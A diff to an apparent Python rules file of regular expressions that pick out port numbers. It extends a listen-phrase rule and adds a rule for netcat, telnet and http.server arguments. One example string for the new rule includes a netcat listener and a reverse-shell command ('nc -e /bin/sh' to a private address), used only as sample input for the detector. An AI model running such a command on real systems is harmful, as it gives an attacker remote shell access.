@@ -53,9 +53,11 @@ RULES = (
     ),
     Rule(
         "port-in-record",
-        trigger=r"srv\s+\d|listen|expose",
-        pattern=r"""(?:\bSRV\s{1,8}\d{1,5}\s{1,8}\d{1,5}\s{1,8}|^[ \t]{0,16}(?i:listen|expose)[ ]
-                    |\b[Ll]istening[ ]on[ ]:?)(?P<ports>\d{2,5})(?![\w:]|\.\d)""",
+        trigger=r"srv\s+\d|listen|expose|escuta",
+        pattern=rf"""(?:\bSRV\s{{1,8}}\d{{1,5}}\s{{1,8}}\d{{1,5}}\s{{1,8}}
+                    |^[ \t]{{0,16}}(?i:listen|expose)[ ]
+                    |\b(?:[Ll]isten(?:ing|s|ed)?[ ]on|[Ee]scuta(?:ndo)?[ ]na)[ ]:?)(?=\d\d)
+                    (?P<ports>{_PORT_LIST})(?![\w:]|\.\d){_NOT_A_PORT_AFTER}""",
         read=_ports,
         examples=("IN SRV 0 100 «PORT:389» dc\nlisten «PORT:8443» ssl;",),
     ),
@@ -68,6 +70,20 @@ RULES = (
                       (?![\w.])""",
         read=_ports,
         examples=("nmap -sV -p «PORT:22»,«PORT:80» host", "mkdir -p 2024"),
+    ),
+    Rule(
+        "port-argument",
+        trigger=r"(?:nc|ncat|netcat|telnet) |http\.server",
+        pattern=r"""(?<![\w.-])(?: (?:nc|ncat|netcat)(?:[ ]-[a-zA-Z]{1,6}){0,4}[ ]-[a-zA-Z]{0,5}[lp]
+                                   [a-zA-Z]{0,5}(?<![wiq])
+                      | (?:nc|ncat|netcat|telnet)(?:[ ]-[a-zA-Z]{1,6}(?:[ ]/\S{1,40}+|[ ]\d)?){0,4}
+                        [ ](?=\S{0,63}[.\d])\w[\w.-]{1,100}+
+                      | http\.server )[ ](?P<ports>\d{2,5})(?![\w%]|\.\d)""",
+        read=_ports,
+        examples=(
+            "nc -lvnp «PORT:4444»; nc -e /bin/sh 10.0.0.1 «PORT:9001»; telnet db1 «PORT:25»",
+            "nc -w 30; telnet was 25 years old",
+        ),
     ),
     Rule(
         "port-in-columns",
